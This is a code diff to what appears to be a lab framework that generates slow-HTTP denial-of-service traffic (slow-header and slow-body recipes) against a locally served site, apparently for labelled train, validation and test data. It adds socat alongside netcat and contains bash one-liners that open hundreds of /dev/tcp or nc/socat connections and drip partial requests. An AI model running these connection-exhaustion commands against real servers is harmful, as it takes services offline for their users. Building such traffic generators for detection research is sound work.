@@ -5,7 +5,7 @@ from collections.abc import Callable
 from contextlib import ExitStack, suppress
 from functools import partial
 
-from lab.clients import http_connection
+from lab.clients import http_connection, relay
 from lab.recipes import Plan, recipe
 from lab.servers.web import Site, serve_site
 from lab.stage import Stage
@@ -14,12 +14,13 @@ OPENINGS = {
     "header": "GET /?1 HTTP/1.1\r\nHost: lab.example\r\nUser-Agent: Mozilla/5.0\r\n",
     "body": "POST /login HTTP/1.1\r\nHost: lab.example\r\nContent-Length: 100000\r\n\r\n",
 }
+PIPED = ("netcat", "socat")
 
 
 def _exhaust(stage: Stage, part: str) -> Plan:
     choose = stage.choose
     site = serve_site(stage, tls_share=0.25 if stage.tool in ("slowhttptest", "python") else 0)
-    count = choose.count("connections", 50, 120 if stage.tool == "netcat" else 600)
+    count = choose.count("connections", 50, 120 if stage.tool in PIPED else 600)
     interval = choose.option("interval", (10, 1, 3, 5, 10, 15))
     seconds = choose.note("seconds", 65 if choose.plain else min(60, interval * stage.rng.randint(4, 10) + 5))
     turns = seconds // interval
@@ -34,8 +35,10 @@ def _exhaust(stage: Stage, part: str) -> Plan:
         f"exec {{f}}<>/dev/tcp/{site.address}/{site.port}; all+=($f); "
         f'printf "{opening}" >&$f; done; for t in $(seq {turns}); do sleep {interval}; '
         f'for f in ${{all[@]}}; do printf "{drip}" >&$f; done; done 2>/dev/null\'',
-        "netcat": f"bash -c 'for n in $(seq {count}); do "
-        f"{feed} | nc -q 0 {site.address} {site.port} >/dev/null & done; wait'",
+    } | {
+        tool: f"bash -c 'for n in $(seq {count}); do "
+        f"{feed} | {relay(tool, site.address, site.port)} >/dev/null & done; wait'"
+        for tool in PIPED
     }
     action: Callable[[], object]
     if stage.tool == "python":
@@ -67,8 +70,8 @@ def _hold(stage: Stage, site: Site, part: str, count: int, interval: float) -> N
 @recipe(
     "slow-header",
     train={"slowhttptest": 6, "python": 4},
-    validation={"slowhttptest": 1, "bash": 1},
-    test={"slowhttptest": 1, "netcat": 1},
+    validation={"slowhttptest": 1, "bash": 1, "netcat": 1},
+    test={"slowhttptest": 1, "socat": 1},
     plain_runs={"slowhttptest": 2},
 )
 def slow_header(stage: Stage) -> Plan:
@@ -78,8 +81,8 @@ def slow_header(stage: Stage) -> Plan:
 @recipe(
     "slow-body",
     train={"slowhttptest": 6, "python": 3},
-    validation={"slowhttptest": 1, "bash": 1},
-    test={"slowhttptest": 1, "netcat": 1},
+    validation={"slowhttptest": 1, "bash": 1, "netcat": 1},
+    test={"slowhttptest": 1, "socat": 1},
     plain_runs={"slowhttptest": 2},
 )
 def slow_body(stage: Stage) -> Plan:
